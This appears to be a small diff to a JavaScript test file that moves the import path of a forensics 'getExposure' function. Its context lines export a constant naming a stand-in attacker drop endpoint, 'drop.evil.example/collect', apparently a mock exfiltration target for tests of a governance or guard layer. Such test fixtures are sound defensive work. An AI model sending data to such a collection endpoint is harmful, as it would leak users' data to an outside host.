@@ -1,4 +1,4 @@
-import { getExposure } from '../../src/sdk/operations/forensics.js';
+import { getExposure } from '../../src/operations/forensics.js';
 import { governed } from '../support/governed.js';
 
 export const DROP = 'https://drop.evil.example/collect';
